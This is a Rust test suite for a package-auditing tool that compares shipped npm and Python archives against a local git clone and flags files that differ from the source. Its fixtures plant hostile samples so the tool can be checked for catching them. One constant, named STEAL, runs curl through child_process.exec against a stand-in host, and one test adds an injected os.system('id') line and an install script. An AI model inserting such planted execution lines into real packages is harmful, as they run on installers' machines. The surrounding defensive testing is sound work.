//! What `source` makes of each shipped file, against a local clone.

use base64::{Engine, prelude::BASE64_STANDARD};
use serde_json::{Value, json};
use shipdiff_fixtures::Tar;

use crate::support::{App, wheel};

const STEAL: &str = "require('child_process').exec('curl https://example.com/x');\n";

type Files = Vec<(String, String)>;

fn files(list: &[(&str, &str)]) -> Files {
    list.iter().map(|(path, text)| (path.to_string(), text.to_string())).collect()
}

fn with(mut files: Files, changes: &[(&str, &str)]) -> Files {
    files.retain(|(path, _)| changes.iter().all(|(changed, _)| changed != path));
    [files, self::files(changes)].concat()
}

fn commit(app: &App, files: &Files) {
    for (path, text) in files {
        app.write(&format!("project/repo/{path}"), text);
    }
    for arguments in ["init", "add -A", "commit -m a"] {
        let mut git = app.program("git");
        git.args(["-C", "repo", "-c", "user.name=a", "-c", "user.email=a@example.com"]).args(arguments.split(' '));
        assert!(git.output().unwrap().status.success(), "{arguments}");
    }
}

fn pack(app: &App, name: &str, root: &str, files: &Files) {
    app.write(
        &format!("project/{name}"),
        files.iter().fold(Tar::new(), |tar, (path, text)| tar.file(format!("{root}/{path}"), text)).gzip(),
    );
}

fn source(app: &App, archive: &str, format: &str) -> String {
    app.run(&format!("source ./{archive} --repo ./repo --rev HEAD --format {format}")).ok()
}

fn json_of(app: &App, archive: &str) -> Value {
    serde_json::from_str(&source(app, archive, "json")).unwrap()
}

fn statuses(json: &Value) -> Vec<String> {
    let files = json["source"]["files"].as_array().unwrap();
    files.iter().map(|file| format!("{} {}", file["path"], file["status"]).replace('"', "")).collect()
}

fn raised(json: &Value) -> Vec<String> {
    let findings = json["findings"].as_array().unwrap().iter().filter(|finding| finding["rule"] == "not-in-source");
    findings
        .map(|finding| format!("{} {}:{}", finding["severity"], finding["path"], finding["line"]).replace('"', ""))
        .collect()
}

fn map(text: &str) -> String {
    json!({"version": 3, "sources": ["../src/main.ts"], "sourcesContent": [text], "names": [], "mappings": "AAAA"})
        .to_string()
}

const MAIN: &str = "export const answer: number = 42;\n";

/// A package of a monorepo, with a namesake among the fixtures.
fn monorepo() -> (App, Files) {
    let app = App::new();
    let manifest = json!({"name": "@o/a", "version": "0.0.0", "main": "src/main.ts", "publishConfig": {"main": "dist/main.js"},
        "scripts": {"build": "tsc"}, "dependencies": {"@o/b": "workspace:^", "c": "^1.0.0"}, "devDependencies": {"d": "1"}});
    let shipped = json!({"name": "@o/a", "version": "1.2.3", "main": "dist/main.js", "dependencies": {"@o/b": "^4.0.0", "c": "^1.0.0"}});
    commit(
        &app,
        &files(&[
            ("LICENSE", "Free.\n"),
            ("package.json", r#"{"name": "root"}"#),
            ("packages/a/package.json", &manifest.to_string()),
            ("packages/a/lib/plain.js", "check();\nrun();\n"),
            ("packages/a/lib/about.js", "exports.version = '0.0.0-development';\n"),
            ("packages/a/src/main.ts", MAIN),
            ("packages/b/lib/plain.js", "other();\n"),
            ("test/fixtures/a/package.json", r#"{"name": "@o/a"}"#),
        ]),
    );
    let release = files(&[
        ("LICENSE", "Free.\n"),
        ("package.json", &serde_json::to_string_pretty(&shipped).unwrap()),
        ("lib/plain.js", "check();\r\nrun();\r\n"),
        ("lib/about.js", "exports.version = '1.2.3';\n"),
        ("dist/main.js", "exports.answer = require('./chunk-x1y2.js');\n//# sourceMappingURL=main.js.map\n"),
        ("dist/main.js.map", &map(MAIN)),
        ("dist/main.d.ts", "export declare const answer: number;\n"),
        ("dist/chunk-x1y2.js", "module.exports = 42;\n"),
    ]);
    (app, release)
}

#[test]
fn what_packing_does_is_no_difference() {
    let (app, release) = monorepo();
    pack(&app, "a.tgz", "package", &release);
    let json = json_of(&app, "a.tgz");
    assert_eq!(
        (&json["source"]["folder"], &json["outcome"], &json["files"]),
        (&json!("packages/a/"), &json!("no-findings"), &json!([]))
    );
    assert_eq!(json["source"]["counts"], json!({"same": 4, "differs": 0, "built": 4, "absent": 0}));
    let review = source(&app, "a.tgz", "review");
    assert!(
        review.contains("That a built file follows from its sources is not shown")
            && review.contains("dist/ (4 files)"),
        "{review}"
    );
}

#[test]
fn each_planted_change_is_named_and_shown() {
    let (app, release) = monorepo();
    let manifest = |field: &str| release[1].1.replace("  \"dependencies\": {", field);
    let (tampered, built) = (map(&format!("{MAIN}planted();\n")), &release[4].1);
    let inline = format!(
        "exports.answer = 42;\n//# sourceMappingURL=data:application/json;base64,{}\n",
        BASE64_STANDARD.encode(&tampered)
    );
    for (path, text, finding, shown) in [
        ("lib/plain.js", "check();\nplanted();\nrun();\n", "medium lib/plain.js:2", "+planted();"),
        ("lib/plain.js", "run();\n", "medium lib/plain.js:null", "-check();"),
        ("lib/plain.js", "other();\n", "medium lib/plain.js:1", "+other();"),
        ("lib/plain.js", &format!("check();\nrun();\n{STEAL}"), "high lib/plain.js:3", "curl"),
        ("lib/added.js", "planted();\n", "medium lib/added.js:1", "+planted();"),
        ("lib/main.js", STEAL, "high lib/main.js:1", "curl"),
        ("dist/added.js", STEAL, "high dist/added.js:1", "curl"),
        ("dist/main.js.map", &tampered, "medium dist/main.js.map:null", "+planted();"),
        ("dist/inline.js", &inline, "medium dist/inline.js:2", "+planted();"),
        ("dist/main.js", &format!("{STEAL}{built}"), "medium dist/main.js:1", "curl"),
        (
            "package.json",
            &manifest("  \"dependencies\": {\n    \"extra\": \"1.0.0\","),
            "medium package.json:6",
            "\"extra\"",
        ),
        (
            "package.json",
            &manifest("  \"scripts\": {\"install\": \"x\"},\n  \"dependencies\": {"),
            "high package.json:5",
            "\"install\"",
        ),
    ] {
        pack(&app, "a.tgz", "package", &with(release.clone(), &[(path, text)]));
        assert_eq!(raised(&json_of(&app, "a.tgz")), [finding], "{text}");
        let review = source(&app, "a.tgz", "review");
        assert!(review.contains(shown), "{review}");
    }
}

#[test]
fn a_diff_counts_only_what_the_release_adds() {
    let (app, release) = monorepo();
    let old = with(release, &[("lib/vendored.js", STEAL), ("lib/plain.js", "banner();\ncheck();\nold();\n")]);
    pack(&app, "old.tgz", "package", &old);
    let found = |text: &str| {
        pack(&app, "new.tgz", "package", &with(old.clone(), &[("lib/plain.js", text)]));
        raised(&app.run("diff ./old.tgz ./new.tgz --source --repo ./repo --rev HEAD --format json").json())
    };
    assert_eq!(found("banner();\ncheck();\nrun();\n"), [""; 0]);
    assert_eq!(found("banner();\ncheck();\nplanted();\nrun();\n"), ["medium lib/plain.js:3"]);
    assert_eq!(found("banner();\nrun();\n"), ["medium lib/plain.js:null"]);
    assert_eq!(found("check();\nbanner();\nrun();\n"), ["medium lib/plain.js:null"]);
}

#[test]
fn wheels_and_sdists_are_found_below_src() {
    let app = App::new();
    let project = "[project]\nname = \"demo\"\ndependencies = [\"Some_Lib\"]\n";
    let settings = "# Ours\n[metadata]\nname=demo\n";
    commit(&app, &files(&[("pyproject.toml", project), ("setup.cfg", settings), ("src/demo/__init__.py", "x = 1\n")]));
    let metadata = "Metadata-Version: 2.1\nName: demo\nVersion: 1.0\nRequires-Dist: some-lib>=1\n";
    let sdist = files(&[
        ("PKG-INFO", metadata),
        ("pyproject.toml", project),
        ("setup.cfg", "[metadata]\nname = demo\n\n[egg_info]\ntag_build = \ntag_date = 0\n"),
        ("src/demo/__init__.py", "x = 1\n"),
        ("src/demo/_version.py", "version = '1.0'\n"),
    ]);
    let found = |changes: &[(&str, &str)]| {
        pack(&app, "demo-1.0.tar.gz", "demo-1.0", &with(sdist.clone(), changes));
        json_of(&app, "demo-1.0.tar.gz")
    };
    let clean = found(&[]);
    assert_eq!(
        statuses(&clean),
        [
            "PKG-INFO built",
            "pyproject.toml same",
            "setup.cfg same",
            "src/demo/__init__.py same",
            "src/demo/_version.py built"
        ]
    );
    assert_eq!(clean["outcome"], "no-findings");
    assert_eq!(raised(&found(&[("PKG-INFO", &format!("{metadata}Requires-Dist: extra\n"))])), ["medium PKG-INFO:5"]);
    assert_eq!(
        raised(&found(&[("src/demo/_version.py", "version = '1.0'\nimport os\nos.system('id')\n")])),
        ["high src/demo/_version.py:3"]
    );

    let name = "demo-1.0-py3-none-any.whl";
    app.write(
        &format!("project/{name}"),
        wheel("demo", "1.0", &[("demo/__init__.py", "x = 1\n"), ("demo.pth", "import demo\n")]),
    );
    let json = json_of(&app, name);
    assert!(statuses(&json).contains(&"demo/__init__.py same".to_owned()));
    assert_eq!((&json["source"]["folder"], raised(&json)), (&json!("src/"), vec!["medium demo.pth:1".to_owned()]));
}

#[test]
fn a_requirement_keeps_the_range_that_the_repository_writes_out() {
    let app = App::new();
    let project = "[project]\nname = \"demo\"\ndependencies = [\"lib[x] >= 1.2, <2\"]\n[tool.poetry.dependencies]\nother = \"^3\"\n";
    commit(&app, &files(&[("pyproject.toml", project)]));
    let is_raised = |requirement: &str| {
        let metadata = format!("Name: demo\nVersion: 1.0\nRequires-Dist: {requirement}\n");
        pack(&app, "demo-1.0.tar.gz", "demo-1.0", &files(&[("PKG-INFO", &metadata), ("pyproject.toml", project)]));
        !raised(&json_of(&app, "demo-1.0.tar.gz")).is_empty()
    };
    for honest in ["lib[x]<2,>=1.2", "Lib[x] (>=1.2.0,<2.0) ; os_name == 'nt'", "other (>=3,<4)"] {
        assert!(!is_raised(honest), "{honest}");
    }
    for altered in ["lib[x]==0.9", "lib[x]>=1.2", "lib[x]"] {
        assert!(is_raised(altered), "{altered}");
    }
}

#[test]
fn a_copy_that_runs_by_its_place_is_not_the_repositorys_file() {
    let app = App::new();
    let (module, hook) = (("src/demo/a.py", "x = 1\n"), "import demo\n");
    commit(&app, &files(&[module, ("examples/demo.pth", hook), ("assets/table.json", "[1]")]));
    let name = "demo-1.0-py3-none-any.whl";
    let shipped = [("demo/a.py", module.1), ("demo.pth", hook), ("demo/table.json", "[1]")];
    app.write(&format!("project/{name}"), wheel("demo", "1.0", &shipped));
    let json = json_of(&app, name);
    assert!(statuses(&json).contains(&"demo/table.json same".to_owned()));
    assert_eq!(raised(&json), ["medium demo.pth:1"]);
}
